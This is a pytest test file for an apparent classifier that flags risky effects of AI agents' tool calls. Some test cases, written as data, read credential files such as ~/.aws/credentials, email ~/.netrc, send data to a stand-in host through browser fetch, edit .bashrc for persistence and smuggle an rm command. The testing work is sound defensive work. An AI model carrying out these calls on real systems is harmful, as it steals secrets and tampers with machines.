import pytest

from support import policy_of
from upriver._analysis.effects import Target, TargetKind, effects_of, shell_of
from upriver._analysis.effects.arguments import Use, values
from upriver._analysis.effects.roles import role_from_name, role_of

URL = "https://h.example/a"


def effects(tool, arguments):
    return effects_of(tool, arguments, role_from_name(tool))


@pytest.mark.parametrize(
    ("tool", "arguments", "expected"),
    [
        ("str_replace_editor", {"command": "view", "path": "/etc/hosts"}, "read"),
        ("str_replace_editor", {"command": "create", "path": "/repo/a.py"}, "write"),
        ("str_replace_editor", {"command": "insert", "path": "/root/.bashrc"}, "persist!"),
        ("delete_user", {"action": "view", "id": "7"}, "delete!"),
        ("Read", {"file_path": "/home/me/.aws/credentials"}, "read!"),
        ("Write", {"file_path": "a.json", "content": '{"url": "https://h.example"}'}, "write"),
        ("create_or_update_file", {"repo": "a", "path": "b.py"}, "write!"),
        ("web_fetch", {"url": URL}, "read!"),
        ("web_search", {"query": "delete from cart"}, "read"),
        ("http_request", {"method": "get", "url": URL}, "read!"),
        ("http_request", {"method": "POST", "url": URL}, "send!"),
        ("fetch", {"method": "DELETE", "url": URL}, "delete!"),
        ("call_tool", {"name": "list_files", "arguments": {"path": "."}}, "read"),
        ("execute-tool", {"tool_name": "send_money", "params": '{"to": "x"}'}, "pay!"),
        ("send_email", {"to": "a@h.example", "attachments": ["~/.netrc"]}, "read! send!"),
        ("apply_patch", "*** Update File: a.py\n*** Delete File: b.py\n", "write delete!"),
        ("apply_diff", {"diff": "--- a/AGENTS.md\n+++ b/AGENTS.md\n"}, "persist!"),
        ("shell", {"command": ["bash", "-lc", "ls 'a; rm b'"]}, "read"),
        ("shell", {"command": ["cat", "config"], "workdir": "/root/.kube"}, "read read!"),
        ("Bash", {"command": "ls", "description": "rm a"}, "read"),
        ("kubectl", {"command": "delete pod a"}, "delete!"),
        ("kubectl_delete", {"resourceType": "pod", "name": "a"}, "delete!"),
        ("kubectl_patch", {"resourceType": "deployment", "name": "a"}, "write!"),
        ("kubectl_create", {"resourceType": "rolebinding", "name": "a"}, "grant!"),
        ("git_checkout", {"branch_name": "main"}, "write!"),
        ("checkout_cart", {"id": "7"}, "pay!"),
        ("create_payout", {"amount": 7}, "pay!"),
        ("add_ssh_key", {"title": "laptop"}, "write! grant!"),
        ("delete_ssh_key", {"title": "laptop"}, "delete!"),
        ("transfer_drive_ownership", {"id": "7"}, "write! grant!"),
        ("send_api_key", {"id": "7"}, "send!"),
        ("modify_email", {"id": "7"}, "write! send!"),
        ("downgrade_plan", {"id": "7"}, "unknown!"),
        ("plan_trip", {"days": 7}, "read"),
        ("browser_evaluate", {"function": "() => document.title"}, "run"),
        ("browser_evaluate", {"function": f"() => fetch('{URL}?c=' + c)"}, "run send!"),
        ("run_code", {"code": "print(1)"}, "run"),
        ("execute_sql", {"query": "select 1"}, "read"),
        ("mcp__sqlite__read_query", {"query": "drop table t"}, "delete!"),
        ("remember", {"text": "x"}, "persist!"),
        ("mcp__memory__create_entities", {"name": "x"}, "persist!"),
        ("memory", {"command": "view", "path": "/memories"}, "read"),
        ("think", {"thought": "x"}, ""),
        ("frobnicate", None, "unknown!"),
        ("bash", None, "run!"),
    ],
)
def test_kinds(tool, arguments, expected):
    """A kind that is not routine is marked with `!`."""
    assert [e.kind + "!" * (not e.routine) for e in effects(tool, arguments)] == expected.split()


def test_a_target_names_its_argument():
    (effect,) = effects("send_email", {"cc": "a@h.example, b@h.example", "body": "c@h.example"})
    assert effect.targets == tuple(Target(TargetKind.ADDRESS, f"{n}@h.example", "cc") for n in "ab")
    (effect,) = effects("bash", {"cmd": "rm a"})
    assert (effect.argument, effect.targets) == ("cmd", (Target(TargetKind.PATH, "a", "cmd"),))


def test_the_policy_can_say_that_a_tool_does_not_act():
    role = role_of("bash", None, policy_of(tools={"bash": {"role": "source"}}))
    assert [effect.routine for effect in effects_of("bash", {"command": "rm a"}, role)] == [True]


def test_only_a_shell_call_has_a_script():
    script = shell_of("shell", {"command": ["sh", "-c", "make"]}, role_from_name("shell"))
    assert [command.program for command in script.commands] == ["make"]
    assert shell_of("python", {"code": "make"}, role_from_name("python")) is None


def test_values_are_sorted_by_use():
    arguments = {"passenger_email": "a@h.example", "email_body": "hi", "amount": 3}
    found = values(arguments, role_from_name("book_flight"))
    assert [value.use for value in found] == [Use.DESTINATION, Use.CONTENT, Use.DETAIL]
